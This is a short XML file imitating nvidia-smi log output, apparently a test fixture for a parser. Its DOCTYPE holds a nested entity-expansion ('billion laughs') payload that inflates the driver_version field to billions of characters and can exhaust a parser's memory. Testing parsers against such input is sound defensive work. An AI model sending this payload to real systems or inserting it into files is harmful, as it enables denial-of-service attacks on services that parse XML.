<?xml version="1.0"?>
<!DOCTYPE nvidia_smi_log [
<!ENTITY a0 "xxxxxxxx">
<!ENTITY a1 "&a0;&a0;&a0;&a0;&a0;&a0;&a0;&a0;">
<!ENTITY a2 "&a1;&a1;&a1;&a1;&a1;&a1;&a1;&a1;">
<!ENTITY a3 "&a2;&a2;&a2;&a2;&a2;&a2;&a2;&a2;">
<!ENTITY a4 "&a3;&a3;&a3;&a3;&a3;&a3;&a3;&a3;">
<!ENTITY a5 "&a4;&a4;&a4;&a4;&a4;&a4;&a4;&a4;">
<!ENTITY a6 "&a5;&a5;&a5;&a5;&a5;&a5;&a5;&a5;">
<!ENTITY a7 "&a6;&a6;&a6;&a6;&a6;&a6;&a6;&a6;">
<!ENTITY a8 "&a7;&a7;&a7;&a7;&a7;&a7;&a7;&a7;">
<!ENTITY a9 "&a8;&a8;&a8;&a8;&a8;&a8;&a8;&a8;">
<!ENTITY a10 "&a9;&a9;&a9;&a9;&a9;&a9;&a9;&a9;">
<!ENTITY a11 "&a10;&a10;&a10;&a10;&a10;&a10;&a10;&a10;">
]>
<nvidia_smi_log><driver_version>&a11;</driver_version></nvidia_smi_log>
